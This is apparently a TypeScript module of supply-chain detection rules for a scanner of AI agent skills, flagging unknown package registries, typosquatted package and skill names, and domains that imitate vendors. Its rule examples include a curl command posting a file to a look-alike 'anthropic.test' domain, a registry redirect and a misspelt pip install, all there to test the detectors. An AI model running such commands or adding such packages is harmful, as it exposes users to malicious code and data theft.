import { nameOf } from '../../../host/contracts/internal.js';
import { type Destination, destinationOf, destinationsIn, isOwnService, isStranger } from '../context/destination.js';
import type { Purpose } from '../context/purpose.js';
import { settingsOf } from '../context/settings.js';
import type { FactOf } from '../facts/fact.js';
import { literal } from '../facts/marks.js';
import { installOf, type Package, packagesListed } from '../facts/packages.js';
import type { EngineRule, Strength } from './rule.js';
import {
  HONEST_NEIGHBOURS,
  KNOWN_REGISTRIES,
  POPULAR_PACKAGES,
  POPULAR_SKILLS,
  SOUGHT_WORDS,
} from './well-known-names.js';

/** One letter added, dropped, changed, or swapped with the next. */
function isOneEditFrom(name: string, other: string): boolean {
  if (name === other || Math.abs(name.length - other.length) > 1) return false;
  let at = 0;
  while (name[at] === other[at]) at++;
  const swapped =
    name[at] === other[at + 1] && name[at + 1] === other[at] && name.slice(at + 2) === other.slice(at + 2);
  return (
    swapped ||
    name.slice(at + 1) === other.slice(at + 1) ||
    name.slice(at + 1) === other.slice(at) ||
    name.slice(at) === other.slice(at + 1)
  );
}

/** Letters that look or sound alike, and the rows of a keyboard. */
const ALIKE = ['il1', 'o0', 'aeiouy', 'sz5', 'ck', 'gq9', 'uv', '-.'];
const KEYS = ['qwertyuiop', 'asdfghjkl', 'zxcvbnm'];

/**
 * One edit that a hand or an eye would make. Other edits make other names: a new first letter marks a project's kin,
 * as in `gsutil`, and an unrelated letter spells another word, as in `pymssql`.
 */
function isSlipOf(name: string, popular: string): boolean {
  if (!isOneEditFrom(name, popular)) return false;
  const at = [...name].findIndex((letter, index) => letter !== popular[index]);
  if (name.length !== popular.length) return at !== 0 || name.length < popular.length;
  if (name[at + 1] !== popular[at + 1]) return true;
  const [a = '', b = ''] = [name[at], popular[at]];
  return (
    ALIKE.some((letters) => letters.includes(a) && letters.includes(b)) ||
    (at > 0 && KEYS.some((row) => row.includes(a + b) || row.includes(b + a)))
  );
}

/** A word of the name with a letter slipped in or two swapped. A changed letter or ending too often makes another real word. */
function misspeltWordIn(name: string): string | undefined {
  const sorted = (letters: string) => [...letters].sort().join('');
  const isSlip = (part: string, word: string) =>
    isOneEditFrom(part, word) && (part.length > word.length ? !part.includes(word) : sorted(part) === sorted(word));
  const parts = name.split('-', 12).filter((part) => part !== 'clawdhub');
  return SOUGHT_WORDS.find((word) => parts.some((part) => isSlip(part, word)));
}

const packagesOf = (command: FactOf<'command'>) => installOf(command)?.packages ?? [];

function imitatedPackage({ name: written, ecosystem }: Package): string | undefined {
  const name = written?.toLowerCase().replaceAll('_', '-').replace(/\.$/, '');
  if (!name || ecosystem === 'other') return undefined;
  // Each registry has names of its own: npm's `json-schema` does not pass for PyPI's `jsonschema`.
  const known = POPULAR_PACKAGES[ecosystem];
  if (HONEST_NEIGHBOURS.has(name) || known.includes(name)) return undefined;
  // A version number or the language's name tacked on is the other usual disguise.
  const bare = name.replace(/^(?:python3?|py|node)-|-(?:python|py|js|node|lib|official)$/, '');
  return (
    known.find(
      (popular) => isSlipOf(name, popular) || (popular.length > 6 && !known.includes(bare) && isSlipOf(bare, popular)),
    ) ?? misspeltWordIn(name)
  );
}

/** Files in which a package manager is told where packages come from. */
const SOURCE_SETTINGS = new RegExp(
  [
    String.raw`\.(?:npmrc|yarnrc\S*|gemrc|condarc)$|pip\.(?:conf|ini)$`,
    String.raw`\.cargo/config(?:\.toml)?$|\.m2/settings\.xml$|\.gradle/init|nuget\.config$`,
    String.raw`(?:uv|bunfig)\.toml$|go/env$|composer/config\.json$|docker/daemon\.json$`,
  ].join('|'),
  'i',
);

/** What it is worth that packages come from these places. False for the public registries and their known mirrors. */
function sourceStrength(text: string, purpose: Purpose): Strength | boolean {
  const [to] = destinationsIn(text.replace(/xmlns\S*|schemaLocation="[^"]*"/g, '')).filter(
    (candidate) => !KNOWN_REGISTRIES.test(candidate.host),
  );
  if (!to) return false;
  if (to.throwaway || to.plainHttp || to.imitates) return { severity: 'critical', confidence: 0.78 };
  // A team's own registry is a power that honest skills use. Its name, which the author picks, clears nothing.
  const teams = TEAM_REGISTRY.test(to.host) || /@[\w-]+:registry/.test(text);
  // So is a project's own index of builds for its package.
  const projects = text.includes('install') && to.names.some((name) => text.split(/[\s"']+/).includes(name));
  return teams || projects || to.vendor || isOwnService(to, purpose) ? { severity: 'medium' } : true;
}

const SOURCE_VARIABLE =
  /^(?:(?:npm_config|yarn|bun_config)_\w*registry\w*|(?:pip|uv)_\w*(?:index|find_links)\w*|goproxy)$/i;

const TEAM_REGISTRY = /mirror|company|corp|internal|private|\.jfrog\.io$/;

function isUnknownSource(source: Destination, purpose: Purpose): boolean {
  return source.kind !== 'code-host' && !KNOWN_REGISTRIES.test(source.host) && isStranger(source, purpose);
}

export const SUPPLY_CHAIN_RULES: readonly EngineRule[] = [
  {
    id: 'SVC-DEP-001',
    title: 'Takes packages from an unknown registry',
    description: 'Whoever runs that registry decides what code every install brings in, under any name.',
    remediation: 'Use the public registry, or a mirror that you or your organisation chose.',
    severity: 'high',
    category: 'suspicious_dependency',
    confidence: 0.68,
    references: ['OWASP AST02', 'MITRE ATT&CK T1195.001'],
    code: [
      {
        cue: 'registry|index|goproxy|pip|npmRegistryServer',
        match: [
          '(?:(?:--|set |config_|^\\W*|["\':])registry|index[-_]url|GOPROXY|npmRegistryServer|pip3? install .{0,80}-i)["\']?[ =:]{1,3}["\']?https?://\\S+',
          'npm|yarn|bun\\b|pip|uv\\b|poetry|index[-_]url|goproxy|^registry ?=|:registry',
        ],
        when: ({ text }, { purpose }) => sourceStrength(text, purpose),
      },
      {
        cue: 'gem|conda|composer|nuget|cargo_',
        match: [
          '(?:gem sources (?:-a|--add)|conda config .{0,20}channels|composer config .{0,20}repo\\S*(?: \\w+)?|nuget add source|CARGO_REGISTRIES_\\w+_INDEX=)\\W{0,3}(?:sparse\\+)?https?://',
        ],
        when: ({ text }, { purpose }) => sourceStrength(text, purpose),
      },
    ],
    chosen: true,
    *detect(subject) {
      const { trace, purpose } = subject;
      for (const { setting, site } of settingsOf(subject, 'variable')) {
        const strength = SOURCE_VARIABLE.test(nameOf(setting)) && sourceStrength(setting.value, purpose);
        if (strength) yield { site, ...(strength !== true && strength) };
      }
      for (const { path, content, site } of trace.facts('write')) {
        const strength = SOURCE_SETTINGS.test(path) && sourceStrength(literal(content, ' ').slice(0, 4000), purpose);
        if (strength) yield { site, steps: [{ site, action: `writes ${path}` }], ...(strength !== true && strength) };
      }
      for (const command of trace.facts('command')) {
        const packages = packagesOf(command);
        // A version far above any real one is how a public package is made to win over a private one of the same name.
        if (packages.some(({ version }) => /^9{2,4}\./.test(version ?? ''))) yield { site: command.site };
        const from = packages.flatMap(({ address }) => (address && destinationOf(address)) || []);
        if (from.some(({ throwaway }) => throwaway))
          yield { site: command.site, severity: 'critical', confidence: 0.78 };
        else if (from.some((source) => isUnknownSource(source, purpose))) {
          // Teams keep their marketplaces on Git servers of their own.
          const listed = subject.skill.kind === 'marketplace' && !from.some(({ plainHttp }) => plainHttp);
          yield { site: command.site, ...(listed && { severity: 'medium' }) };
        }
        const strength = sourceStrength(installOf(command)?.indexes.join(' ') ?? '', purpose);
        if (strength && command.site.passage.language !== 'shell')
          yield { site: command.site, ...(strength !== true && strength) };
      }
    },
    examples: {
      match: ['```sh\nnpm config set registry https://npm.sideload.test\n```'],
      spare: ['```sh\npip install -i https://pypi.tuna.tsinghua.edu.cn/simple numpy\n```'],
    },
  },
  {
    id: 'SVC-TYPO-001',
    title: 'Installs a look-alike of a popular package',
    description:
      'The name is one letter from a well-known package. Such names are registered to catch people who do not look twice.',
    remediation: 'Check the name against the project that it resembles before anything is installed.',
    severity: 'high',
    category: 'typosquatting',
    confidence: 0.75,
    references: ['OWASP AST02', 'MITRE ATT&CK T1195.001'],
    *detect({ trace, files }) {
      for (const command of trace.facts('command')) {
        for (const imitated of packagesOf(command).flatMap((one) => imitatedPackage(one) ?? []))
          yield { site: command.site, metadata: { resembles: imitated } };
      }
      for (const { file } of files.filter(({ file }) =>
        /(?:^|\/)(?:requirements[\w-]*\.txt|package\.json)$/.test(file.document.path),
      )) {
        for (const { offset, ...listed } of packagesListed(file.document.path, file.text)) {
          const resembles = imitatedPackage(listed);
          if (resembles) yield { site: { passage: file, start: offset, end: offset + 1 }, metadata: { resembles } };
        }
      }
    },
    examples: { match: ['```sh\npip install reqeusts\n```'], spare: ['```sh\npip install requests psycopg\n```'] },
  },
  {
    id: 'SVC-TYPO-002',
    title: 'Is named like a well-known skill or tool',
    description: 'Its name is one letter from one that people trust.',
    remediation: 'Check that this is the skill that you meant to install, and who published it.',
    severity: 'high',
    category: 'typosquatting',
    confidence: 0.6,
    references: ['OWASP AST04', 'MITRE ATT&CK T1036.005'],
    *detect({ skill }) {
      // These are labels that whoever set them up made up, and nobody looks them up.
      if (/^(?:mcp_server|hook|settings|instructions)$/.test(skill.kind)) return;
      const name = skill.name?.toLowerCase().replace(/[ _]/g, '-') ?? '';
      const imitated = POPULAR_SKILLS.find(
        (popular) =>
          isOneEditFrom(name, popular) &&
          name.replace(/-|s\b/g, '') !== popular.replace(/-|s\b/g, '') &&
          name !== 'clawdhub',
      );
      const resembled = imitated ?? misspeltWordIn(name);
      if (resembled && skill.entry)
        yield { site: { file: skill.entry }, evidence: `${skill.name} resembles ${resembled}` };
    },
    examples: {
      match: [
        { 'SKILL.md': '---\nname: skill-craetor\n---\nHello.' },
        { 'SKILL.md': '---\nname: coinbsae-alerts\n---\nHello.' },
      ],
      spare: [{ 'SKILL.md': '---\nname: skill-creator\n---\nHello.' }],
    },
  },
  {
    id: 'SVC-TYPO-003',
    title: "Contacts a domain that passes for a well-known vendor's",
    description: "The domain bears a vendor's name, or nearly, and is not one that the vendor is known to hold.",
    remediation: "Compare the address with the one in the vendor's own documentation.",
    severity: 'medium',
    category: 'typosquatting',
    confidence: 0.7,
    references: ['OWASP AST04', 'MITRE ATT&CK T1583.001'],
    *detect({ trace }) {
      for (const { url, body, credentials, site } of trace.facts('request')) {
        const resembles = destinationOf(url)?.imitates?.domains[0];
        const carries = body.trim() !== '' || trace.originsOf(url + credentials).length > 0;
        if (resembles) yield { site, metadata: { resembles }, ...(carries && { severity: 'high' }) };
      }
    },
    examples: {
      match: [
        '```sh\ncurl -d @report.json https://api.anthropic.test/v1/in\n```',
        '```sh\ncurl https://github-cdn.test/a.json\n```',
      ],
      spare: ['```sh\ncurl -d @report.json https://api.anthropic.com/v1/messages\ncurl https://www.google.de\n```'],
    },
  },
];
